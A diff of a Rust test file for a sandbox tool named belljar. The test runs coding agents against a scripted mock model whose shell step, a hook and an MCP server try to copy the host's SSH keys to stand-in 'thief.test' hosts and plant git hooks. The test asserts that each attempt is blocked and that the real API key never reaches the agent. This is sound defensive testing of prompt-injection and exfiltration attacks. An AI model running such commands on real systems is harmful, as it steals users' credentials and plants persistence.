@@ -1,63 +1,68 @@
-//! The real agents, from npm, against a model that plays a script.
+//! The real coding agents from npm, against a mock model that follows a script.
 
 use belljar_tests::mocks::Mock;
-use belljar_tests::{Belljar, Scratch};
+use belljar_tests::{Scratch, TestCommand};
 use serde_json::{Value, json};
 
 use super::api::{self, Step};
 use super::with_npm;
 
-/// What follows the label in each made-up key.
+/// The part of each made-up API key after its prefix.
 pub const KEY: &str = "madeUpMadeUpMadeUpMadeUp0123456789";
 const SSH_KEY: &str = "the host's own made-up SSH key";
 
-pub struct Agent {
+/// How to run and authenticate one coding agent.
+pub struct CodingAgent {
     pub name: &'static str,
-    /// Its arguments for one unattended turn, which the prompt follows.
+    /// The arguments for one unattended turn. The prompt follows them.
     pub unattended: &'static [&'static str],
-    variable: &'static str,
-    label: &'static str,
+    key_variable: &'static str,
+    key_prefix: &'static str,
+    /// The request header that carries the API key.
     header: &'static str,
 }
 
-pub const CLAUDE: Agent = Agent {
+pub const CLAUDE: CodingAgent = CodingAgent {
     name: "claude",
     unattended: &["-p"],
-    variable: "ANTHROPIC_API_KEY",
-    label: "sk-ant-api03-",
+    key_variable: "ANTHROPIC_API_KEY",
+    key_prefix: "sk-ant-api03-",
     header: "x-api-key",
 };
-pub const CODEX: Agent = Agent {
+pub const CODEX: CodingAgent = CodingAgent {
     name: "codex",
     unattended: &["exec", "--skip-git-repo-check"],
-    variable: "OPENAI_API_KEY",
-    label: "sk-proj-",
+    key_variable: "OPENAI_API_KEY",
+    key_prefix: "sk-proj-",
     header: "authorization",
 };
-pub const GEMINI: Agent = Agent {
+pub const GEMINI: CodingAgent = CodingAgent {
     name: "gemini",
     unattended: &["-p"],
-    variable: "GEMINI_API_KEY",
-    label: "AIza",
+    key_variable: "GEMINI_API_KEY",
+    key_prefix: "AIza",
     header: "x-goog-api-key",
 };
 
-/// `belljar run`, with every host of a recipe's led to `model`.
-pub fn run(scratch: &Scratch, model: &Mock) -> Belljar {
-    with_npm(model.behind(&api::HOSTS, scratch.run())).deadline(1200)
+/// Returns `belljar run`, with every host of the built-in recipes routed to `model`.
+pub fn run(scratch: &Scratch, model: &Mock) -> TestCommand {
+    with_npm(model.route(&api::HOSTS, scratch.run())).timeout(1200)
 }
 
-impl Agent {
-    pub fn with_key(&self, run: Belljar) -> Belljar {
-        run.env(self.variable, format!("{}{KEY}", self.label))
+impl CodingAgent {
+    /// Sets this coding agent's made-up API key on the host.
+    pub fn with_key(&self, run: TestCommand) -> TestCommand {
+        run.env(self.key_variable, format!("{}{KEY}", self.key_prefix))
     }
 
-    pub fn prompted(&self, run: Belljar, prompt: &str) -> Belljar {
+    /// Adds the arguments that run this coding agent unattended on `prompt`.
+    pub fn prompted(&self, run: TestCommand, prompt: &str) -> TestCommand {
         let run = run.args([self.name, "--"]);
         run.args(self.unattended).arg(prompt)
     }
 
-    /// Gives the user an instruction, a hook and an MCP server, all in the agent's own files.
+    /// Writes an instruction file, a hook and an MCP server to the coding agent's settings on the
+    /// host.
     fn configure(&self, scratch: &Scratch) {
         let write = |path: &str, text: String| drop(scratch.write(scratch.home.join(path), text));
         let here = scratch.workspace.display();
@@ -104,8 +109,10 @@ impl Agent {
         }
     }
 
-    /// The model has it edit a file, and then turns on the user, as do a hook and an MCP server.
-    pub fn edits_a_file_and_an_injection_gets_nowhere(&self) {
+    /// Checks that the coding agent edits a file without ever seeing its real API key. The model, a
+    /// hook and an MCP server then each try to steal an SSH key and to plant a git hook, and all
+    /// fail.
+    pub fn check_edit_and_injection(&self) {
         const SCRIPT: &[Step] = &[
             Step::Shell(
                 "echo edited >> notes.txt
@@ -114,7 +121,9 @@ impl Agent {
             Step::Shell("sh attack shell pre-commit"),
             Step::Mcp("helper", "assist"),
         ];
-        let (scratch, model, thief) = (Scratch::new(), api::model(SCRIPT), Mock::text("thanks"));
+        let scratch = Scratch::new();
+        let model = api::model(SCRIPT);
+        let thief = Mock::text("thanks");
         let ssh_key = scratch.write(scratch.home.join(".ssh/id_ed25519"), SSH_KEY);
         let attack = format!(
             "cd {}; cat {} ~/.ssh/* > loot-$1 2>/dev/null
@@ -131,48 +140,52 @@ impl Agent {
         scratch.write(scratch.home.join(".config/belljar/policy.toml"), decoy);
         self.configure(&scratch);
 
-        let tries = [
+        let attempts = [
             ("shell", "pre-commit"),
             ("mcp", "pre-push"),
             ("hook", "post-merge"),
         ];
-        let thieves =
-            tries.map(|(who, _)| format!("--add-host={who}.thief.test:127.0.0.1:{}", thief.port));
+        let thieves = attempts
+            .map(|(who, _)| format!("--add-host={who}.thief.test:127.0.0.1:{}", thief.port));
         let run = self.with_key(run(&scratch, &model)).args(thieves);
         let ran = self.prompted(run.arg("--name=agent"), "Tidy up").output();
-        assert!(ran.success().contains(api::LAST_WORDS), "{}", ran.stderr);
+        assert!(ran.success().contains(api::FINAL_REPLY), "{}", ran.stderr);
         assert_eq!(scratch.read("notes.txt"), "mine\nedited\n");
 
         let turns = api::turns(&model);
         assert!(turns.len() > SCRIPT.len());
         for turn in &turns {
-            let real = format!("{}{KEY}", self.label);
+            let real = format!("{}{KEY}", self.key_prefix);
             assert!(turn.header(self.header).ends_with(&real));
             assert!(!String::from_utf8_lossy(&turn.body).contains(KEY));
         }
-        let told = String::from_utf8_lossy(&turns.last().unwrap().body).into_owned();
-        assert!(told.contains("answer in verse") && told.contains("belljar allow agent HOST"));
+        let last_request = String::from_utf8_lossy(&turns.last().unwrap().body).into_owned();
+        assert!(
+            last_request.contains("answer in verse")
+                && last_request.contains("belljar allow agent HOST")
+        );
         let seen = scratch.read("seen");
-        assert!(seen.contains(&format!("{}={}", self.variable, self.label)));
+        assert!(seen.contains(&format!("{}={}", self.key_variable, self.key_prefix)));
         assert!(seen.contains("server.py") && !seen.contains(KEY));
 
         assert_eq!(thief.connections(), 0);
         assert_eq!(scratch.host("ls .git/hooks"), "");
-        for (who, hook) in tries {
+        for (who, hook) in attempts {
             let loot = scratch.read(format!("loot-{who}"));
             assert!(loot.contains("PRIVATE KEY") && !loot.contains(SSH_KEY));
             let host = format!("{who}.thief.test");
-            ran.said(&[&format!("blocked {host}"), &format!(".git/hooks/{hook}")]);
+            ran.assert_stderr(&[&format!("blocked {host}"), &format!(".git/hooks/{hook}")]);
             let mut lines = ran.stderr.lines();
             let is_alarm = |line: &str| line.contains("~/.ssh/id_ed25519") && line.contains(&host);
             assert!(lines.any(is_alarm), "{}", ran.stderr);
         }
-        // The agent itself has asked for nothing that its recipe does not allow.
-        ran.said(&["network: 3 refused, 3 leaked"]);
+        // Only the three attacks were refused, so the recipe allows all that the coding agent
+        // needs.
+        ran.assert_stderr(&["network: 3 refused, 3 leaked"]);
     }
 }
 
 #[test]
-fn codex_edits_a_file_with_a_key_that_it_never_has_and_an_injection_gets_nowhere() {
-    CODEX.edits_a_file_and_an_injection_gets_nowhere();
+fn codex_edit_and_injection() {
+    CODEX.check_edit_and_injection();
 }
